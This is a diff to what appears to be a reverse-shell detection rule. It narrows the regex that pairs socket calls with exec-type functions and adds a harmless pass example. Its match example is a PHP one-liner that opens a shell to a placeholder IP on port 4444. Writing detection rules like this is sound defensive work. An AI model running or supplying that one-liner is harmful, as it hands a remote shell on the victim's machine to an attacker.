@@ -122,11 +122,12 @@
   advice: Do not install it.
   quotable: true
   patterns:
-    - '\b(fsockopen|tcpsocket|sockaddr_in|io::socket)\b.*\b(exec|popen|system|proc_open|shell_exec)\b|"/inet/tcp/0/'
+    - '\b(fsockopen|tcpsocket|sockaddr_in|io::socket)( ?\(|\.|::|->).*\b(exec|popen|system|proc_open|shell_exec)\b|"/inet/tcp/0/'
   examples:
     matches:
       - 'php -r ''$s=fsockopen("203.0.113.9",4444);exec("sh <&3 >&3");'''
     passes:
+      - 'A probe is `httpGet`, `tcpSocket` or `exec`.'
       - '$s = fsockopen("mail.example", 25);'
 
 - id: reverse-shell.socket-commands
